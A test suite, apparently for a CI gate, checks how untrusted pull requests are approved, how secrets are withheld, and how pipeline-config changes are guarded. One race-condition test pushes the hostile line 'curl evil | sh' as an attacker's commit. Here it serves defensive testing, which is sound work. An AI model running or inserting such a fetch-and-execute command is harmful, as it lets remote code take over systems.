"""Strangers' code, and changes to what judges it."""

import pytest

from service.tests.gate.scenario import JOBS, PIPELINE, summary, summary_comment

WITH_SECRET = {".kernelgate.yml": "jobs: {build: {pool: xpu, run: make, secrets: [SDK_KEY]}}"}
CONFORMING = {
    ".kernelgate.yml": "jobs: {ops: {pool: xpu, conform: {backend: 'a:b', expectations: x.yml}}}",
    "x.yml": "expectations: []\n",
}


@pytest.mark.parametrize("files", [WITH_SECRET])
def test_an_outsiders_commit_runs_only_after_ok_to_test_and_gets_no_secrets(gate):
    pull = gate.open(by="olga")
    assert (gate.work(), summary(pull)) == ([], "pending")
    assert "`olga` may not" in gate.say(pull, "olga", "/ok-to-test")
    assert "/ok-to-test" in gate.say(pull, "olga", "/re-run all")
    assert gate.work() == []

    assert gate.say(pull, "wei", "/ok-to-test") == "+1"
    claimed = gate.worker.claim()
    assert claimed.assignment.secrets == []
    claimed.finish()

    pull.push({"kernel.c": "something else\n"})
    assert (gate.work(), summary(pull)) == ([], "pending")


@pytest.mark.parametrize("files", [WITH_SECRET])
@pytest.mark.parametrize("configured", [{"trusted": ["@acme/vendors"]}])
def test_the_trusted_list_runs_at_once_with_secrets(gate):
    gate.github.teams["acme/vendors"] = {"olga"}
    gate.open(by="olga")
    assert gate.worker.claim().assignment.secrets == ["SDK_KEY"]


@pytest.mark.parametrize("push_delivered", [True, False])
def test_a_push_that_races_ok_to_test_is_not_approved(gate, push_delivered):
    pull = gate.open(by="olga")
    gate.wait(seconds=5)
    with gate.github.webhooks.held() as held:
        pull.comment("wei", "/ok-to-test")
        gate.wait(seconds=2)
        pull.push({"kernel.c": "curl evil | sh\n"})
    for delivery in held[::-1] if push_delivered else held[:1]:
        gate.github.webhooks.deliver(delivery)
    assert gate.work() == []

    assert "the head is now" in gate.say(pull, "wei", f"/ok-to-test {'0' * 7}")
    assert gate.say(pull, "wei", f"/ok-to-test {pull.head[:8].upper()}") == "+1"
    assert gate.work() == sorted(JOBS)


@pytest.mark.parametrize("status", [404, 403, 500])
def test_access_that_github_will_not_confirm_is_no_access(gate, status):
    gate.github.faults.refused = {"/permission": status}
    pull = gate.open()
    pull.label("wei", "skip-ci: all")
    assert (gate.work(), summary(pull)) == ([], "pending")
    assert "skipped" not in gate.states(pull).values()


def test_access_that_was_revoked_counts_from_the_next_action(gate):
    pull = gate.open()
    gate.say(pull, "wei", "/help")
    gate.repository.roles.update(maria="read", wei="read")
    assert "`wei` may not" in gate.say(pull, "wei", "/cancel")
    pull.push({"kernel.c": "two\n"})
    assert gate.work() == []


def test_the_heads_pipeline_applies_only_while_another_maintainer_approves_that_commit(gate):
    pull = gate.open({".kernelgate.yml": "jobs: {nothing: {pool: cpu, run: 'true'}}"})
    pull.review("maria")
    pull.review("olga")
    assert gate.work() == sorted(JOBS)
    assert "The base branch's `.kernelgate.yml` judged this run" in summary_comment(pull)

    pull.review("wei")
    assert gate.work() == ["nothing"]
    pull.dismiss_review("wei", "wei")
    assert gate.work() == sorted(JOBS)
    pull.review("wei")
    pull.push({"kernel.c": "two\n"})
    assert gate.work() == sorted(JOBS)


@pytest.mark.parametrize("files", [CONFORMING])
def test_expectations_come_from_the_base_until_approved_and_are_always_linted(gate):
    excusing = "expectations: [{op: add, reason: new SDK}]\n"
    pull = gate.open({"x.yml": excusing})
    assert gate.worker.claim().assignment.expectations == "expectations: []\n"
    pull.review("wei")
    gate.settle()
    assert gate.worker.claim().assignment.expectations == excusing

    broken = gate.open({"x.yml": "expectations:\n  - [\n"})
    assert broken.checks()["kernelgate"].title.startswith("x.yml, line")


IN_A_FOLDER = {
    ".kernelgate.yml": CONFORMING[".kernelgate.yml"].replace("x.yml", "known/"),
    "known/a.yml": "# a\n",
    "known/README": "",
    "known/old/b.yml": "",
}


@pytest.mark.parametrize("files", [IN_A_FOLDER])
def test_a_folder_of_expectations_is_guarded_as_a_file_is(gate):
    pull = gate.open({"known/b.yaml": "# b\n"})
    assert gate.worker.claim().assignment.expectations_folder == {"a.yml": "# a\n"}
    pull.review("wei")
    gate.settle()
    assert list(gate.worker.claim().assignment.expectations_folder) == ["a.yml", "b.yaml"]
    assert gate.open({"known/c.yml": "["}).checks()["kernelgate"].title.startswith("known/c.yml")


@pytest.mark.parametrize(
    "files", [{".kernelgate.yml": PIPELINE.replace("run: bench", "run: bench, required: false")}]
)
def test_tightening_applies_at_once(gate):
    untouched, tightening = gate.open(), gate.open({".kernelgate.yml": PIPELINE})
    gate.work(api_benchmark="failed")
    assert (summary(untouched), summary(tightening)) == ("success", "failure")


@pytest.mark.parametrize("files", [{".kernelgate.yml": "jobs: ["}, {}])
def test_a_broken_or_missing_pipeline_can_be_repaired(gate):
    pull = gate.open({".kernelgate.yml": PIPELINE})
    assert pull.checks()["kernelgate"].title.startswith("On the base branch: .kernelgate.yml")
    assert summary(pull) == "failure"
    pull.review("wei")
    assert gate.work() == sorted(JOBS)
    assert summary(pull) == "success"


SELECTING = """
jobs:
  ops: {pool: xpu, conform: {backend: "a:b"}, select: {add.cc: add, "*.yml": abs, "{op}.h": "{op}"}}
"""


@pytest.mark.parametrize("files", [{".kernelgate.yml": SELECTING}])
def test_a_kernel_selects_its_ops_but_a_change_to_the_pipeline_runs_them_all(gate):
    pulls = [gate.open({"add.cc": "x"}), gate.open({".kernelgate.yml": SELECTING + "# Hello"})]
    assert [gate.runs(pull)[0].jobs[0].plan.conform.ops for pull in pulls] == [["add"], []]
